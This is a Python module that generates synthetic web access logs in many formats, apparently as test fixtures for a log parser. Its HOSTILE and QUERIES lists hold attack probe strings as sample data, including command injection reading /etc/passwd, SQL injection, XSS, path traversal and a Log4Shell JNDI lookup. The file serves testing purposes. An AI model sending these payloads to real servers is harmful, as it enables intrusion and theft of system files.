"""The same requests, written in the layouts that people might choose."""

import csv
import io
import json
import random
from datetime import UTC, datetime, timedelta, timezone

PATHS = ["/", "/index.html", "/about/", "/api/v1/items", "/static/app.js", "/login", "/feed.xml"]
QUERIES = ["", "", "", "page=2", "q=oak+desk&sort=price", "id=7%27%20or%201=1--", "ids=1,2,3"]
HOSTILE = [
    "/run?cmd=1;cat%20/etc/passwd",
    "/ping?to=1|id",
    "/find?q=<script>alert(1)</script>",
    "/item?id=1'or(1)=(1)--",
    "/get?file=../../etc/passwd",
    "/go?next=https://evil.example/a?b=1",
    "/list?f[]=1&f[]=${jndi:ldap://192.0.2.9/a}",
]
AGENTS = [
    "Mozilla/5.0 (X11; Linux x86_64; rv:128.0) Gecko/20100101 Firefox/128.0",
    "Mozilla/5.0 (Windows NT 10.0; Win64; x64) AppleWebKit/537.36 (KHTML, like Gecko)"
    " Chrome/126.0.0.0 Safari/537.36",
    "Mozilla/5.0 (compatible; DemoBot/2.1; +http://bot.example/about)",
    "curl/8.5.0",
    "python-requests/2.32.3",
]
TIMES = {
    "local": lambda t: f"{t.astimezone(timezone(timedelta(hours=-5))):%d/%b/%Y:%T %z}",
    "iso": lambda t: t.astimezone(timezone(timedelta(hours=1))).isoformat(),
    "zulu": lambda t: f"{t:%FT%T}.000Z",
    "plain": lambda t: f"{t:%F %T}",
    "python": lambda t: f"{t:%F %T},000",
    "go": lambda t: f"{t:%Y/%m/%d %T}",
    "web": lambda t: f"{t:%a, %d %b %Y %T} GMT",
    "ctime": lambda t: f"{t:%a %b %e %T %Y}",
    "seconds": lambda t: f"{t.timestamp():.3f}",
    "milliseconds": lambda t: f"{t.timestamp() * 1000:.0f}",
}
NAMES = {
    "time": "time ts timestamp @timestamp when eventTime logged_at date_time",
    "client": "client ip remote_addr clientIp remoteAddress src_ip peer visitor addr who",
    "method": "method verb httpMethod req_method m",
    "url": "url uri path request_uri target fullPath originalUrl u",
    "path": "path uri pathname requestPath uri_stem",
    "query": "query args qs queryString",
    "request": "request req request_line line r",
    "status": "status code statusCode http_status resp_code result s",
    "bytes": "bytes size length sentBytes body_bytes responseSize resp_len contentLength",
    "host": "host vhost domain server_name authority site",
    "user_agent": "ua agent user_agent userAgent http_user_agent browser",
    "referer": "referer referrer ref http_referer",
    "seconds": "duration request_time elapsed latency rt",
    "milliseconds": "duration_ms took latencyMs responseTime",
    "received": "request_length bytes_received requestSize bytes_in",
    "id": "request_id traceId id",
    "upstream": "upstream_addr upstream backend",
    "level": "level severity",
    "user": "user remote_user",
    "protocol": "protocol proto httpVersion",
    "tls": "ssl_protocol tls_version",
    "scheme": "scheme",
    "port": "server_port port",
    "cache": "cache upstream_cache_status",
}
EXTRAS = list(NAMES)[list(NAMES).index("seconds") :]
OPTIONAL = ["time", "client", "status", "bytes", "host", "user_agent", "referer"]
PREFIXES = [
    "2026-03-04T10:20:31.123456789Z ",
    "2026-03-04T10:20:31.1Z stdout F ",
    "Mar  4 10:20:31 web-1 app[77]: ",
    "<190>1 2026-03-04T10:20:31Z web-1 app 77 - - ",
    "web-1  | ",
]


def requests(count=150, seed=0):
    rng, sizes, found = random.Random(seed), {}, []
    for number in range(count):
        url = f"{rng.choice(PATHS)}?{rng.choice(QUERIES)}".rstrip("?")
        url = rng.choice(HOSTILE) if rng.random() < 0.1 else url
        status = rng.choice([200] * 7 + [301, 404, 500])
        client = rng.choice([f"198.51.100.{rng.randrange(1, 40)}"] * 9 + ["2001:db8::7"])
        found.append(
            {
                "url": url,
                "method": rng.choice(["GET"] * 5 + ["POST"]),
                "host": rng.choice(["shop.example.com", "www.example.org"]),
                "client": client,
                "time": datetime(2026, 3, 4, 10, 20, 30, tzinfo=UTC) + timedelta(seconds=number),
                "status": status,
                "bytes": sizes.setdefault((url, status), rng.randrange(120, 90_000)),
                "user_agent": rng.choice(AGENTS),
                "referer": rng.choice([None, "https://www.example.org/", "https://a.example/?q=b"]),
            }
        )
    return found


def written(requests, seed):
    """Return a log of the requests in a random layout, and the fields that it holds."""
    rng = random.Random(seed)
    request = rng.choice(
        [["request"], ["method", "url"], ["method", "url"], ["method", "path", "query"]]
    )
    kept = [name for name in OPTIONAL if rng.random() < (0.9 if name in OPTIONAL[:4] else 0.6)]
    groups = [request, *([name] for name in kept + rng.sample(EXTRAS, rng.randrange(5)))]
    if rng.random() < 0.5:
        rng.shuffle(groups)
    else:
        usual = ["level", "host", "client", "user", "time", *request, "status", "bytes", "referer"]
        groups.sort(key=lambda group: [*usual, group[0]].index(group[0]))
    order = [name for group in groups for name in group]
    write_time = rng.choice(list(TIMES.values()))
    rows = [_values(request, order, write_time, rng) for request in requests]
    names = {name: rng.choice(NAMES[name].split()) for name in order}
    write = rng.choice([_spaced] * 4 + [_delimited] * 2 + [_pairs, _json, _json, _table])
    lines = write(rows, names, rng)
    if write is not _table and "time" in kept and rng.random() < 0.25:
        prefix = rng.choice(PREFIXES)
        lines = [prefix + line for line in lines]
    if write is not _table and rng.random() < 0.1:
        lines = [json.dumps({"log": line + "\n", "stream": "stdout"}) for line in lines]
    return "\n".join([*lines, ""]), ["url", "method", *kept]


def _values(request, order, write_time, rng):
    path, _, query = request["url"].partition("?")
    values = request | {
        "time": write_time(request["time"]),
        "request": f"{request['method']} {request['url']} HTTP/1.1",
        "path": path,
        "query": query or None,
        "seconds": round(rng.expovariate(9), 3),
        "milliseconds": round(rng.expovariate(0.03)),
        "received": rng.randrange(200, 900),
        "id": f"{rng.getrandbits(128):032x}",
        "upstream": f"10.0.0.{rng.randrange(2, 5)}:8080",
        "level": "INFO",
        "user": rng.choice([None] * 9 + ["ann"]),
        "protocol": "HTTP/1.1",
        "tls": "TLSv1.3",
        "scheme": "https",
        "port": 443,
        "cache": rng.choice(["HIT", "MISS", None]),
    }
    return {name: values[name] for name in order}


def _text(value):
    return "-" if value is None else str(value)


def _spaced(rows, names, rng):
    def form(name):
        if name == "time":
            return rng.choice(["[{}]", "[{}]", "{}", '"{}"'])
        if name in ("request", "user_agent", "referer"):
            return rng.choice(['"{}"'] * 5 + ["{}"])
        return rng.choice(["{}"] * 12 + ['"{}"', "[{}]", f"{names[name]}={{}}"])

    template = " ".join(map(form, names))
    return [template.format(*map(_text, row.values())) for row in rows]


def _delimited(rows, names, rng):
    delimiter = rng.choice(["\t", "\t", "|", " | ", ";", ","])
    quoted = ["url", "query", "request", "user_agent", "referer"] if delimiter in ";," else []
    quoted += ["time"] if delimiter == "," else []
    is_labelled = delimiter == "\t" and rng.random() < 0.3
    forms = [
        f"{names[n].strip('@')}:" * is_labelled + ('"{}"' if n in quoted else "{}") for n in names
    ]
    return [delimiter.join(forms).format(*map(_text, row.values())) for row in rows]


def _pairs(rows, names, rng):
    needs_quotes = rng.choice([' ="', " "])

    def pair(name, value):
        text = str(value)
        return f"{names[name]}={json.dumps(text) if set(text) & set(needs_quotes) else text}"

    return [" ".join(pair(*item) for item in row.items() if item[1] is not None) for row in rows]


def _json(rows, names, rng):
    parents = rng.choice([[], [], ["http"], ["properties"], ["data", "fields"]])
    headers = {"host": "Host", "user_agent": "User-Agent", "referer": "Referer"}
    header_style = rng.choice([None, None, None, "object", "entries", "pairs"])
    as_text = rng.random() < 0.3

    def record(row):
        sent = {headers[n]: v for n, v in row.items() if header_style and n in headers and v}
        fields = {
            names[name]: _text(value) if as_text else value
            for name, value in row.items()
            if not (header_style and name in headers)
        }
        if header_style:
            entries = [{"name": name, "value": value} for name, value in sent.items()]
            styles = {"object": sent, "entries": entries, "pairs": list(sent.items())}
            fields["headers"] = styles[header_style]
        for parent in parents:
            fields = {"service": "shop", parent: fields}
        return json.dumps(fields)

    return list(map(record, rows))


def _table(rows, names, rng):
    table = io.StringIO()
    writer = csv.writer(table, delimiter=rng.choice(",;\t"), lineterminator="\n")
    writer.writerows([names.values(), *(row.values() for row in rows)])
    return table.getvalue().splitlines()
